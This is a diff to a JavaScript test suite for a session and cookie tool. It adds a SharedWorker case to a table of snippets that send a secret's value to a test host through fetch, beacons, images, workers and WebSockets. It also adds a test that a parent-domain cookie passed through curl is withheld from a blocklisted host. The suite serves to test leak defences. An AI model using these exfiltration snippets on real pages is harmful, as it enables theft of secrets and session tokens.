@@ -4,6 +4,7 @@ import { exportSession } from '../../src/formats/export.js';
 import { importSessions } from '../../src/formats/import.js';
 import { diagnose } from '../../src/service/doctor.js';
 import { acting } from '../support/acting.js';
+import { machine } from '../support/cli.js';
 import { cookie, cookiesOf, openHome, signIn, writeYaml } from '../support/homes.js';
 import { scraping } from '../support/scraping.js';
 import { pinned, redirect, serve, testAuthority, withCookies } from '../support/servers.js';
@@ -95,6 +96,7 @@ describe('a secret that is bound to an origin', () => {
         fetch: `fetch('${to}', { method: 'POST', mode: 'no-cors', body: JSON.stringify([btoa(p.value)]) })`,
         blob: `fetch('${to}', { method: 'POST', mode: 'no-cors', body: new Blob([p.value]) })`,
         worker: `new Worker(URL.createObjectURL(new Blob(['fetch(\\'${to}/?' + p.value + '\\')'])))`,
+        shared: `new SharedWorker(URL.createObjectURL(new Blob(['fetch(\\'${to}/?' + p.value + '\\')'])))`,
         beacon: `navigator.sendBeacon('${to}', p.value)`,
         image: `new Image().src = '${to}/?' + p.value`,
         socket: `new WebSocket('${to.replace('http', 'ws')}/' + p.value)`,
@@ -148,6 +150,16 @@ describe('the blocklist', () => {
       for (const url of [wiki.at(WIKI), `${wiki.at(WIKI)}/go`, bank.at(BANK)]) await scrape(url, tier);
     expect(await scrape(`${bank.at(BANK)}/wall`)).toMatchObject({ status: 'blocked', reason: 'site_policy' });
     expect([heardBy(wiki).includes(TOKEN), heardBy(bank).includes(TOKEN)]).toEqual([true, false]);
+  });
+
+  it('lends a command the cookie of a parent domain only for hosts that are not blocked', async () => {
+    const site = await serve({ '/': () => redirect(`${site.at(BANK)}/end`), '/end': 'End' });
+    const home = consenting({});
+    signIn(home, 'example.test', '', { cookies: [cookie('sso', TOKEN, { domain: '.example.test' })] });
+    writeYaml(home.directory, 'blocklist', { domains: [{ pattern: BANK }] });
+    const curl = ['curl', '-sL', '--noproxy', '*', '--connect-to', '::127.0.0.1:', '-b', '{cookies}', site.at(WIKI)];
+    await machine(home.directory, home.env).run(['exec', 'example.test', '--', ...curl]);
+    expect(site.requests.map(({ cookies }) => cookies.sso)).toEqual([TOKEN, undefined]);
   });
 
   it('warns of a pattern that leaves the subdomains out, with a line that closes the gap', async () => {
